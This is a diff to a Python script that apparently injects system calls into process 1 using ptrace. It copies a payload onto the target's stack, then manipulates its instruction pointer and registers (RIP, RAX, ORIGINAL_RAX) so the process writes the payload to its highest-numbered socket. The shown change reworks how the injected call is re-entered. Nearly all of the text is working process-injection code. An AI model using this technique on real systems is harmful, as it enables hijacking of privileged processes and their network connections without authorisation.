@@ -26,14 +26,15 @@ ptrace(GET_REGISTERS, 1, 0, ctypes.addressof(registers))
 buffer = registers[RSP] - 2048
 for at in range(0, len(payload), 8):
     ptrace(POKE, 1, buffer + at, int.from_bytes(payload[at : at + 8], "little"))
-registers[RIP] -= 2
-registers[RAX], registers[ORIGINAL_RAX] = WRITE, -1
+registers[RAX], registers[RDI] = WRITE, max(sockets)
 registers[RSI], registers[RDX] = buffer, len(payload)
 
 while payload:
-    registers[RDI] = max(sockets)
-    ptrace(SET_REGISTERS, 1, 0, ctypes.addressof(registers))
-    for _ in ("into the call", "and out"):
+    # Back and into the call, and out of it. Its number counts only once it has been entered.
+    for step, number in [(-2, -1), (2, WRITE)]:
+        registers[RIP] += step
+        registers[ORIGINAL_RAX] = number
+        ptrace(SET_REGISTERS, 1, 0, ctypes.addressof(registers))
         ptrace(TO_SYSTEM_CALL, 1, 0, 0)
         os.waitpid(1, ALL_CHILDREN)
 time.sleep(999)
